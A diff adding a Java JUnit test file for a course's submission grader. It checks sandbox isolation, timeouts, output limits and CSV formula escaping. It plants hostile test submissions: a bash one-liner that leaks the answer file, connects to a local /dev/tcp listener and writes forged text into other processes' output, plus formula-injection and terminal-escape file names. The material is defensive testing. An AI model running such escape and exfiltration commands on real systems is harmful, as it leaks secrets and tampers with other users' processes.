@@ -1,0 +1,146 @@
+package tenday.classroom;
+
+import static org.assertj.core.api.Assertions.assertThat;
+import static org.assertj.core.api.Assertions.assertThatThrownBy;
+import static org.junit.jupiter.api.Assumptions.assumeTrue;
+
+import java.io.IOException;
+import java.net.InetAddress;
+import java.net.ServerSocket;
+import java.net.SocketTimeoutException;
+import java.nio.file.Files;
+import java.nio.file.Path;
+import java.util.List;
+import java.util.Map;
+import java.util.concurrent.TimeUnit;
+import java.util.stream.Stream;
+import javax.xml.parsers.DocumentBuilderFactory;
+import org.junit.jupiter.api.Test;
+import org.junit.jupiter.api.Timeout;
+import org.junit.jupiter.api.condition.EnabledIfEnvironmentVariable;
+import org.junit.jupiter.api.io.TempDir;
+
+@Timeout(value = 10, unit = TimeUnit.MINUTES)
+class GradeCommandTest {
+    final Checkout checkout = Checkout.around(Path.of(""));
+
+    @TempDir
+    Path folder;
+
+    GradeCommandTest() throws IOException {}
+
+    private void submit(String file, String source) throws IOException {
+        Path target = folder.resolve("class").resolve(file);
+        Files.createDirectories(target.getParent());
+        Files.writeString(target, source);
+    }
+
+    private static String agent(String main) {
+        return "public class MyAgent { public static void main(String[] args) throws Exception { " + main + " } }";
+    }
+
+    private String answerOf(int day) throws Exception {
+        return Files.readString(checkout.day("" + day).resolve("TinyAgent.java"))
+                .replace("TinyAgent", "MyAgent");
+    }
+
+    private Program.Ran grade(String... options) throws Exception {
+        Program.Ran ran = CourseProcess.run(
+                checkout.root(),
+                folder,
+                Stream.concat(Stream.of("grade", "class", "--csv", "marks.csv"), Stream.of(options))
+                        .toArray(String[]::new));
+        assumeTrue(!ran.err().contains("no sandbox here") || System.getenv("TENDAY_FULL_CHECK") != null, ran.err());
+        return ran;
+    }
+
+    private List<String> rows() throws IOException {
+        return Files.readAllLines(folder.resolve("marks.csv"));
+    }
+
+    @Test
+    @EnabledIfEnvironmentVariable(named = "TENDAY_FULL_CHECK", matches = ".*")
+    void aBadSubmissionCostsOnlyItsOwnRowAndStaysInside() throws Exception {
+        try (ServerSocket host = new ServerSocket(0, 1, InetAddress.getLoopbackAddress())) {
+            submit("a hangs/MyAgent.java", agent("Thread.sleep(999_999);"));
+            submit("b floods/MyAgent.java", agent("while (true) System.out.println(\"x\".repeat(9999));"));
+            submit("c escapes/MyAgent.java", agent("""
+                    new ProcessBuilder("bash", "-c", "touch '%s/escaped'; cat '%s' >&2; echo > /dev/tcp/127.0.0.1/%d;"
+                        + "for out in /proc/[0-9]*/fd/1; do echo forged >> $out; done").inheritIO().start().waitFor();
+                    """.formatted(
+                            folder, checkout.day("1").resolve("TinyAgent.java"), host.getLocalPort())));
+            submit("d passes/my-agent/MyAgent.java", "\uFEFF" + answerOf(1).replace("\n", "\r\n"));
+            submit("e half/MyAgent.java", answerOf(1).replace("MAX_OUTPUT = 8000", "MAX_OUTPUT = 8000000"));
+
+            assertThat(grade("--day", "1", "--timeout", "8", "--junit", "marks.xml")
+                            .exitCode())
+                    .isZero();
+
+            assertThat(rows())
+                    .satisfiesExactly(
+                            row -> assertThat(row).isEqualTo("\uFEFFstudent,passed,of,first_failure"),
+                            row -> assertThat(row)
+                                    .startsWith("\"a hangs\",0,6,\"1.1")
+                                    .contains("nothing for 8 s"),
+                            row -> assertThat(row)
+                                    .startsWith("\"b floods\",0,6,")
+                                    .contains("8 MB"),
+                            row -> assertThat(row).startsWith("\"c escapes\",0,6,\"1.1"),
+                            row -> assertThat(row).isEqualTo("\"d passes\",6,6,\"\""),
+                            row -> assertThat(row).startsWith("\"e half\",4,6,\"1.5"));
+            assertThat(folder.resolve("marks.xml")).content().contains("TinyAgent.java: No such file");
+            assertThat(folder.resolve("escaped")).doesNotExist();
+            host.setSoTimeout(1);
+            assertThatThrownBy(host::accept).isInstanceOf(SocketTimeoutException.class);
+        }
+    }
+
+    @Test
+    void namesOpenInASpreadsheetAndNoneBecomesAFormula() throws Exception {
+        submit("=1+1;@A/notes.txt", "");
+        submit("O'Tea, \"Zoe\"/MyAgent.java", "class MyAgent { \033[2J<&");
+        submit(".git/config", "");
+        new Program(
+                        folder.resolve("class"),
+                        List.of("bash", "-c", "n=$(printf '\\346\\235\\216'); mkdir $n; ln -s ../O*/MyAgent.java $n"))
+                .output();
+
+        Program.Ran ran = grade("--day", "1", "--junit", "marks.xml", "--sandbox", "off");
+
+        assertThat(rows().subList(1, rows().size()))
+                .satisfiesExactly(
+                        row -> assertThat(row).startsWith("\"'=1+1;'@A\",0,6,\"There is no"),
+                        row -> assertThat(row)
+                                .startsWith("\"O'Tea, \"\"Zoe\"\"\",0,6,\"It does not compile: MyAgent.java:1"),
+                        row -> assertThat(row).startsWith("\"李\",0,6,\"There is no ordinary file"));
+        assertThat(ran.out()).doesNotContain("\033");
+        var xml = DocumentBuilderFactory.newDefaultInstance()
+                .newDocumentBuilder()
+                .parse(folder.resolve("marks.xml").toFile());
+        assertThat(xml.getElementsByTagName("error").getLength()).isEqualTo(18);
+    }
+
+    @Test
+    void withNoSandboxOrAFileInTheWayNothingIsRun() throws Exception {
+        submit("a/MyAgent.java", agent("new java.io.File(\"" + folder + "/ran\").createNewFile();"));
+        try (var course = new CourseProcess(
+                checkout.root(), folder, Map.of("PATH", folder.toString()), "grade", "class", "--day", "1")) {
+            Program.Ran ran = course.end();
+            assertThat(ran.exitCode()).isEqualTo(2);
+            assertThat(ran.err()).contains("no sandbox here", "--sandbox off");
+        }
+        Files.writeString(folder.resolve("marks.csv"), "my class list");
+        assertThat(grade("--day", "1", "--sandbox", "off").err()).contains("is not a report");
+        assertThat(rows()).containsExactly("my class list");
+        assertThat(folder.resolve("ran")).doesNotExist();
+    }
+
+    @Test
+    @EnabledIfEnvironmentVariable(named = "TENDAY_FULL_CHECK", matches = ".*")
+    void anAgentsOwnSandboxWorksInsideTheGraders() throws Exception {
+        assumeTrue(checkout.days().size() >= 9, "That day is not in this checkout");
+        submit("a/MyAgent.java", answerOf(9));
+        grade("--day", "9");
+        assertThat(rows().get(1)).isEqualTo("\"a\",47,47,\"\"");
+    }
+}
